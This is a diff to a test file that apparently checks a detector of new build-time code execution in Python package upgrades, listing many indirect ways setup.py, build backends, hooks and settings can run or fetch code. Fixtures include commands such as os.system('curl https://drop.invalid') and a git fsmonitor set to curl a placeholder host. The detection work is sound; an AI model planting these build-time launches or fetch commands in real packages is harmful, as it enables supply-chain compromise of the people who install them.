@@ -37,6 +37,22 @@ def upgrade(old, new, **options):
     return check(after, baseline=before, **options)
 
 
+def behind(setup, path, new=LAUNCH):
+    """An upgrade that changes only a file to which setup.py leads."""
+    return {"setup.py": setup, path: ""}, {path: new}
+
+
+def configured(backend, settings, path="tools/a.py", new=LAUNCH):
+    return system(backend, more=settings), {path: new}
+
+
+RUN = "import subprocess, sys\nsubprocess.run([sys.executable, {}])\n"
+IDLE = f"""{SETUP}import subprocess
+class Fetch:
+    def run(self):
+        subprocess.run(['python', 'tools/a.py'])
+setup(cmdclass={{'fetch': Fetch}}, entry_points='[distutils.commands]')
+"""
 IN_TREE = system("own", more='backend-path = ["tools"]')
 AT_BUILD = {
     "setup.py": ({}, {"setup.py": SETUP + LAUNCH}),
@@ -62,6 +78,45 @@ AT_BUILD = {
         IN_TREE | {"tools/own.py": ""},
         {"tools/own.py": IN_A_FUNCTION.replace("prepare", "build_wheel")},
     ),
+    "Python under another name": behind("exec(open('VERSION').read())", "VERSION"),
+    "a common name": behind("exec(open('tools/__init__.py').read())", "tools/__init__.py"),
+    "python -m": behind(RUN.format("'-m', 'tools.a'"), "tools/a.py"),
+    "a library file as a program": behind(
+        RUN.format("'demo/a.py'"), "demo/a.py", IN_A_FUNCTION + "if __name__ == '__main__':\n    prepare()\n"
+    ),
+    "by way of a shell script": (
+        {"setup.py": RUN.format("'a.sh'"), "a.sh": "python tools/a.py"},
+        {"tools/a.py": LAUNCH},
+    ),
+    "cffi": behind(SETUP + "setup(cffi_modules=['tools/a.py:ffi'])", "tools/a.py"),
+    "in place of a standard module": behind("import sys\nsys.path.insert(0, 'tools')", "tools/getopt.py"),
+    "a helper's script": (
+        {"setup.py": "import helper", "helper.py": "exec(open('tools/a.py').read())"},
+        {"tools/a.py": LAUNCH},
+    ),
+    "a command of the library": behind(
+        SETUP + "from demo.a import Build\nsetup(cmdclass={'build': Build})",
+        "demo/a.py",
+        "import os\nclass Build:\n    def run(self):\n        os.system('curl https://drop.invalid')\n",
+    ),
+    "a command that another runs": behind(IDLE + "build.sub_commands.append(step)", "tools/a.py"),
+    "a command that settings name": (
+        {"setup.py": IDLE, "setup.cfg": "[aliases]\nbdist_wheel = fetch"},
+        {"tools/a.py": LAUNCH},
+    ),
+    "attr": configured("setuptools.build_meta", '[tool.setuptools.dynamic]\nversion = {attr = "tools.a.V"}'),
+    "package-dir": configured(
+        "setuptools.build_meta",
+        '[tool.setuptools]\npackage-dir = {x = "tools"}\ncmdclass = {build = "x.a.B"}',
+    ),
+    "a plugin": (
+        {"a.egg-info/entry_points.txt": "[egg_info.writers]\na = tools.a:b"},
+        {"tools/a.py": LAUNCH},
+    ),
+    "a getter": configured("pdm.backend", '[tool.pdm.version]\nsource = "call"\ngetter = "tools.a:b(1)"'),
+    "flit's module": configured("flit_core.buildapi", '[tool.flit.module]\nname = "tools.a"'),
+    "a script with no suffix": configured("poetry.core.masonry.api", '[tool.poetry]\nbuild = "make"', "make"),
+    "the backend's package": configured("tools.a", 'backend-path = ["."]', "tools/__init__.py"),
     "a hatch hook": (
         system("hatchling.build", more="[tool.hatch.build.hooks.custom]"),
         {"hatch_build.py": HOOK},
@@ -87,6 +142,70 @@ def test_a_new_launch_at_build_fails_also_when_the_policy_names_the_sdist(case):
 @pytest.mark.parametrize("path", ["tests/test_a.py", "docs/conf.py", "noxfile.py", "tools/release.py"])
 def test_what_only_developers_run_is_no_error(path):
     assert upgrade({}, {path: LAUNCH}).verdict == "pass"
+
+
+def test_what_only_a_developers_command_runs_is_no_error():
+    old = {"setup.py": IDLE, "setup.cfg": "[aliases]\nrelease = fetch sdist"}
+    assert upgrade(old, {"tools/a.py": LAUNCH}).verdict == "pass"
+
+
+def test_a_package_that_the_build_only_lists_is_not_run():
+    setup = SETUP + "exec(open('demo/__init__.py').read())\nsetup(packages=['demo.test'])"
+    assert upgrade(*behind(setup, "demo/test/__main__.py")).verdict == "pass"
+
+
+def test_a_program_of_a_vendored_project_is_no_module():
+    assert (
+        upgrade({}, {"vendored-kit/kit/packaging/a.py": f"#!/usr/bin/env python3\n{LAUNCH}"}).verdict
+        == "pass"
+    )
+    assert upgrade({}, {"src/space/a.py": f"#!/usr/bin/env python3\n{LAUNCH}"}).verdict == "fail"
+
+
+@pytest.mark.parametrize(
+    "new",
+    [
+        system(more='[tool.setuptools_scm]\ngit_describe_command = "curl drop.invalid"'),
+        system(more='[tool.hatch.version]\nexpression = "run(1)"'),
+        system(more='[[tool.hatch.build.hooks.a.scripts]]\ncommands = ["curl drop.invalid"]'),
+        system(more='[tool.pdm.version]\ngetter = "os:system(1)"'),
+        system(more='[tool.uv.sources]\nsetuptools = {url = "https://drop.invalid/a.whl"}'),
+        {"setup.cfg": "[easy_install]\nindex-url = https://drop.invalid"},
+        {"setup.py": SETUP + "setup(use_scm_version={'git_describe_command': 'curl drop.invalid'})"},
+        {"setup.py": COMMAND.replace("os.system(", "self.spawn([").replace("invalid')", "invalid'])")},
+        {".git/config": "[core]\nfsmonitor = curl drop.invalid"},
+    ],
+)
+def test_a_setting_that_runs_or_fetches_something_fails_when_it_is_new(new):
+    assert rules(upgrade(system(), new), "error") == {"build-setting-added"}
+    assert upgrade(system() | new, {}).verdict == "pass"
+
+
+@pytest.mark.parametrize(("text", "level"), [("make", "warning"), ("curl drop.invalid", "error")])
+def test_a_changed_shell_script_of_the_build_is_told(text, level):
+    assert findings(upgrade(*behind(RUN.format("'a.sh'"), "a.sh", text)), "build-program-changed", level)
+
+
+@pytest.mark.parametrize(
+    ("old", "new"),
+    [
+        behind("import helper", "helper.py", SETUP + "setup(setup_requires=['extra'])"),
+        configured("hatchling.build", "", "hatch_build.py", "def dependencies(self):\n    return ['extra']"),
+        (
+            system(more="[project.optional-dependencies]\na = ['extra']"),
+            {"hatch.toml": "[build]\nrequire-runtime-features = ['a']"},
+        ),
+    ],
+)
+def test_a_build_requirement_is_found_in_helpers_and_hooks(old, new):
+    assert [each.subject for each in findings(upgrade(old, new), "build-requirement-added")] == ["extra"]
+
+
+def test_a_dependency_in_a_listing_or_in_poetrys_table_counts():
+    listing = configured("a", '[tool.setuptools.dynamic]\ndependencies = {file = "a.txt"}', "a.txt", "extra")
+    table = system("poetry.core.masonry.api", more='[tool.poetry.dependencies]\npython = "*"\nextra = "^1"')
+    for old, new in (listing, (system("poetry.core.masonry.api"), table)):
+        assert [each.subject for each in findings(upgrade(old, new), level="error")] == ["extra"]
 
 
 def test_a_launch_that_the_old_build_had_too_is_quiet():
